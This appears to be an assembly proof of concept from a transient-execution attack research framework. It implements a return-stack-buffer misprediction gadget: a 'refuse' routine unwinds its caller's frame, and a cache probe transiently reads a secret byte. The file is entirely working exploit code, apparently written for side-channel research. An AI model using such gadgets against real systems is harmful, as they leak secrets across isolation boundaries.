// A check refuses a request by unwinding its caller's frame, and the RSB returns into that caller.
#include "attacks/transient/exploit.h"

// Looks the byte at rdi up in the table at rsi, unless it is refused.
FUNCTION crypto_look_up
        call crypto_refuse
        LOAD_BYTE eax, rdi
        LOOK_UP
        lfence
        ret
END crypto_look_up

FUNCTION crypto_refuse
        add rsp, 8
        EVICT rsp
        ret
END crypto_refuse

FUNCTION exploit
        add rdi, offset secret
        mov esi, offset probe
        call crypto_look_up
        lfence
        mov eax, NO_LINE
        ret
END exploit
